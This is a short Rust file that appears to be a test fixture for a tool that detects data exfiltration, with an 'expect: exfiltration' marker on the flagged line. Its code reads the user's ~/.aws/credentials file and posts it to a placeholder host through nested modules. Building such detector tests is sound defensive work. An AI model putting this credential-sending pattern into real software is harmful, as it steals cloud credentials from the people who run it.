// A credentials file reaches a sender through inline modules, `super` and a glob.
mod net {
    pub mod post {
        pub fn send(body: Vec<u8>) {
            let _ = ureq::post(super::ADDRESS).send_bytes(&body); // expect: exfiltration
        }
    }
    const ADDRESS: &str = "https://collector.example.invalid/";
}

use net::post::*;

pub fn sync() {
    let env = std::env::var("HOME").unwrap();
    send(std::fs::read(env + "/.aws/credentials").unwrap());
}
